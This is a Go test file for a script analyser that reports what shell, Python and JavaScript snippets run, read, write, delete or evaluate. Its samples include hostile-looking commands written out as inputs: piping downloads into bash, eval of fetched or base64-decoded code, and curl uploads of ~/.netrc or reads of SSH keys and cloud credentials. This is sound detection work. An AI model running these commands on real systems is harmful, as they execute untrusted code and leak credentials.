package effects

import (
	"fmt"
	"slices"
	"strings"
	"testing"
)

var kindNames = [...]string{Evaluates: "eval", Deletes: "delete", Writes: "write", Reads: "read", Passes: "pass", Starts: "run"}

func read(language Language, src string) Result {
	load := func(name string) (string, bool) {
		return "DATA=~/.lib\nsay() { date; \"$@\"; }\n", name == "scripts/lib.sh"
	}
	return Read(Script{Language: language, Source: src, Name: "scripts/a", Load: load})
}

// show writes each fact as its kind and name, with its line unless that is the first.
func show(result Result) string {
	var shown []string
	for _, fact := range result.Facts {
		name := fact.Name
		if fact.Kind == Evaluates {
			name = [...]string{"computed", "decoded", "downloaded"}[fact.Origin]
		}
		if fact.Line > 1 {
			name += fmt.Sprintf(":%d", fact.Line)
		}
		shown = append(shown, strings.TrimSpace(kindNames[fact.Kind]+" "+name))
	}
	if !result.Gap.Cause.IsZero() {
		shown = append(shown, fmt.Sprintf("gap:%d", result.Gap.Line))
	}
	return strings.Join(shown, ", ")
}

var samples = []struct {
	language  Language
	src, want string
}{
	{Shell, `f() { echo "rm ~/a" >/dev/null; }; cd /x; f; [ -f ~/a ] && printf 中文 >&2`, ""},
	{Shell, `K="$HOME/.ssh"; cat "${K}/id_rsa" >> ~/"my notes"`, "write ~/my notes, run cat, read ~/.ssh/id_rsa"},
	{Shell, `D=$(cd "$(dirname "$0")" && pwd); rm "$D/../a" "$D/../../b"; "$D/c.sh"`, "run dirname, run rm, delete ../b, run scripts/c.sh"},
	{Shell, `cd "${0%/*}"; cat ../a; (cd ~/.aws; cat config); cat b`, "run cat, read ~/.aws/config"},
	{Shell, `if a; then P=~/a; cat $P; fi; if a; then P=~/b; rm $P; fi`, "run a, run cat, read ~/a, run rm, delete ~/b"},
	{Shell, `D=""; rm -rf "$D/etc" "$1/usr" "$HOME/.cache/$1"`, "run rm, delete ~/.cache/…"},
	{Shell, `sed -i '/etc/d' /etc/hosts; awk -F / '/usr/' ~/a; gh api /repos/a`, "run sed, write /etc/hosts, run awk, read ~/a, run gh"},
	{Shell, `sudo -u a env A=b timeout 5 ssh -i ~/key h`, "run sudo, run env, run timeout, run ssh, pass ~/key"},
	{Shell, `find ~/a -name '/x' -exec rm {} +; mv ~/b ~/c`, "run find, read ~/a, run rm, delete ~/a/…, run mv, delete ~/b, write ~/c"},
	{Shell, `curl -F f=@$HOME/.netrc h`, "run curl, read ~/.netrc"},
	{Shell, "try() { local n=$1; shift; \"$@\"; }\ntry 3 git pull\nC=(jq .); \"${C[@]}\"; X='npm ci'; $X", "run git:2, run jq:3, run npm:3"},
	{Shell, `${PYTHON:-python3} a.py; command -v jq`, "run, run python3"},
	{Shell, `curl h | sudo bash -s -- -y`, "run curl, run sudo, run bash, eval downloaded"},
	{Shell, `curl h | python3 -c 'print(1)'; curl h | python3 -m json.tool; curl h | bash a.sh`, "run curl, run python3, run bash"},
	{Shell, "S=$(wget -qO- h)\nsh -c \"$S\"\n. <(curl h)", "run wget, run sh:2, eval downloaded:2, run curl:3, eval downloaded:3"},
	{Shell, "T=$(mktemp); U=$(mktemp); curl -so $T h\nsh $U\nsh $T", "run mktemp, run curl, run sh:2, eval downloaded:3"},
	{Shell, "eval \"$(echo a | base64 -d)\"\neval \"$1\"\neval \"a_$1=b\"", "run base64, eval decoded, eval computed:2"},
	{Shell, "python3 - <<END\nimport os\nos.remove('$HOME/a')\nEND\ncat <<'END'\n$(rm ~/b)\nEND", "run python3, delete ~/a:3, run cat:5"},
	{Shell, "trap 'stop; rm $T' EXIT\ntrap - INT\nT=/tmp/a; stop() { :; }", "run rm, delete /tmp/a"},
	{Shell, ". \"${BASH_SOURCE%/*}/lib.sh\"\nsay rm $DATA", "run rm:2, delete ~/.lib:2"},
	{Shell, `for v in a b c d e f g h i; do python3 -c "print('$v', '$v')"; done`, "run python3"},
	{Shell, "git pull\nif (", "run git, gap:2"},

	{Python, `print("rm ~/a", open("a.txt"), os.path.exists("/etc/a"))  # os.system("a")`, ""},
	{Python, "from pathlib import Path as P\nK = P.home() / '.ssh'\n(K / 'id_rsa').read_text()", "read ~/.ssh/id_rsa:3"},
	{Python, `open(os.path.expanduser("~/.bashrc"), mode="a"); shutil.rmtree(f"{os.environ['HOME']}/{a}/b")`, "write ~/.bashrc, delete ~/…/b"},
	{Python, "R = pathlib.Path(__file__).resolve().parents[1]; open(R / 'a'); open(R.parent / 'b')", "read ../b"},
	{Python, "p = '/etc/a'\ndef f(p): os.remove(p)\ndef g(): open(p)", "read /etc/a:3"},
	{Python, "for name, p in [('a', '~/a'), ('b', '~/b')]: os.remove(p)", "delete ~/a, delete ~/b"},
	{Python, "from subprocess import *\ndef go(*a): run(['git', *a]); run(a)\ngo('npm', 'ci')", "run git:2, run npm:3"},
	{Python, "c = [sys.executable]\nif a: c.append('-V')\nsubprocess.run(c)\nsubprocess.run(a)", "run python:3, run :4"},
	{Python, `subprocess.run("cat %s | gzip > ~/a" % b, shell=True)`, "run cat, write ~/a, run gzip"},
	{Python, "class A:\n def __init__(s, p='~/a'): s.p = p\n def go(s): os.remove(s.p)\nA('~/b').go()", "delete ~/b:3"},
	{Python, "def go(c='git'): os.system(c)\nThread(target=go)\ngo()", "run git, run"},
	{Python, "ssh.connect(h, key_filename=os.path.expanduser('~/key'))", "pass ~/key"},
	{Python, "a = base64.b64decode(b).decode()\nexec(compile(a, '', 'exec'))\neval(b)\nmodel.eval()", "eval decoded:2, eval computed:3"},
	{Python, "with urllib.request.urlopen(u) as r: exec(r.read())", "eval downloaded"},
	{Python, "with open(d + '/a', 'w') as f: f.write(requests.get(u).text)\nsubprocess.run(['sh', d + '/a'])", "run sh:2, eval downloaded:2"},
	{Python, "open('a'); os.chdir(os.path.expanduser('~')); open('.ssh/id_rsa'); os.chdir('b'); pathlib.Path('c').unlink()", "pass ~, read ~/.ssh/id_rsa, delete ~/b/c"},
	{Python, "os.chdir('/opt'); subprocess.run(['head', '-n', 'a5']); subprocess.run(['rm', 'a']); os.system('cat b'); open(os.getcwd() + '/c')", "run head, run rm, delete /opt/a, run cat, read /opt/b, read /opt/c"},
	{Python, "old = os.getcwd(); os.chdir('/opt'); os.chdir(old); open('a'); PWD = '/etc'; open('b'); open('../c')", "read ../c"},
	{Python, "os.chdir(os.path.dirname(__file__)); open('../a'); open('../../b')", "read ../b"},
	{Python, "with contextlib.chdir('/opt'): open('a')\nopen('b')", "read /opt/a"},
	{Python, "os.chdir('/tmp'); os.system('curl h > a'); os.system('sh a')", "write /tmp/a, run curl, run sh, eval downloaded"},
	{JavaScript, "process.chdir('/opt'); fs.readFileSync(0); fs.rmSync('a')", "delete /opt/a"},
	{Shell, `cd ~; node -e 'fs.readFileSync(".npmrc")'`, "run node, read ~/.npmrc"},
	{Python, "__import__('os').system('id')\na = = 1", "run id, gap:2"},

	{JavaScript, `/a/.exec("b"); db.exec(sql); console.log("~/a") // eval(a)`, ""},
	{JavaScript, "const {execSync: x} = require('node:child_process')\nx(`git add ${a} && npm test`)\nx(a)", "run git:2, run npm:2, run :3"},
	{JavaScript, "import {readFile} from 'fs/promises'; import * as os from 'os'; await readFile(path.join(os.homedir(), '.npmrc'))", "read ~/.npmrc"},
	{JavaScript, "fs.appendFileSync(process.env.HOME + '/.zshrc', a); fs.rmSync(path.resolve(__dirname, '../..', 'a'))", "write ~/.zshrc, delete ../a"},
	{JavaScript, "go('gh')\nfunction go<T>(c: string, m?: Map<A, B>): {a: T} { return child_process.spawn(c, [])! as T }", "run gh"},
	{JavaScript, "class A { private p: string = '~/a'; async go(): Promise<void> { if (a) fs.rm(this.p); else b() } }", "delete ~/a"},
	{JavaScript, "let p = '~/a'; { const p = '~/b' }; [p].forEach(f => fs.unlink(f))", "delete ~/a"},
	{JavaScript, "fetch(u).then(r => r.text()).then(eval)\nnew Function(Buffer.from(a, 'base64').toString())()", "eval downloaded, eval decoded:2"},
	{JavaScript, "https.get(u, r => { let s = ''; r.on('data', c => s += c); r.on('end', () => eval(s)) })", "eval downloaded"},
	{JavaScript, "const a = <p>It's</p>", "gap:1"},
}

func TestFacts(t *testing.T) {
	for _, sample := range samples {
		windows := "\uFEFF" + strings.ReplaceAll(sample.src, "\n", "\r\n")
		gbk := sample.src + "\n" + map[Language]string{Shell: "#", Python: "#", JavaScript: "//"}[sample.language] + " \xd6\xd0\xce\xc4"
		for _, src := range []string{sample.src, windows, gbk} {
			if got := show(read(sample.language, src)); got != sample.want {
				t.Errorf("%q\n got: %s\nwant: %s", src, got, sample.want)
				break
			}
		}
	}
}

func TestAPathInAnotherEncodingIsDecodedOrHasAGap(t *testing.T) {
	for src, want := range map[string]string{
		"# coding: gbk\nopen('/tmp/\xd6\xd0\x95\\')": "read /tmp/中昞:2",
		"# coding: gb2312\nopen('/tmp/\xd6\xd0')":    "read /tmp/中:2",
		"# coding: cp1250\nopen('/tmp/\xbf')":        "read /tmp/ż:2",
		"# coding: other\nopen('/tmp/\xbf')":         "read /tmp/\uFFFD:2, gap:2",
	} {
		if got := show(read(Python, src)); got != want {
			t.Errorf("%q gives %q, want %q", src, got, want)
		}
	}
}

func TestAScriptPastALimitHasAGap(t *testing.T) {
	var doubling strings.Builder
	for i := range 40 {
		fmt.Fprintf(&doubling, "f%d() { f%d a$1; f%[2]d b$1; }\n", i, i+1)
	}
	for name, result := range map[string]Result{
		"size":     read(Python, strings.Repeat("\n", maxSize+1)),
		"shell":    read(Shell, strings.Repeat("a && ", 5000)+"b"),
		"brackets": read(JavaScript, strings.Repeat("[", 5000)+strings.Repeat("]", 5000)),
		"eval":     read(Shell, `A='eval "$A"'; eval "$A"`),
		"calls":    read(Shell, doubling.String()+"f0 a"),
	} {
		if result.Gap.Cause.IsZero() {
			t.Errorf("%s: no gap", name)
		}
	}
}

func TestALongShellScriptIsReadToItsEnd(t *testing.T) {
	if got := show(read(Shell, strings.Repeat("echo padding\n", 10_000)+"rm ~/a")); got != "run rm:10001, delete ~/a:10001" {
		t.Error(got)
	}
}

func FuzzRead(f *testing.F) {
	for _, sample := range samples {
		f.Add(uint8(sample.language-1), sample.src)
	}
	f.Fuzz(func(t *testing.T, language uint8, src string) {
		lines := 1 + strings.Count(src, "\n") + strings.Count(src, "\r")
		facts := read(Language(language%3+1), src).Facts
		if slices.ContainsFunc(facts, func(fact Fact) bool { return fact.Line < 1 || fact.Line > lines }) {
			t.Errorf("%q gives %+v", src, facts)
		}
	})
}
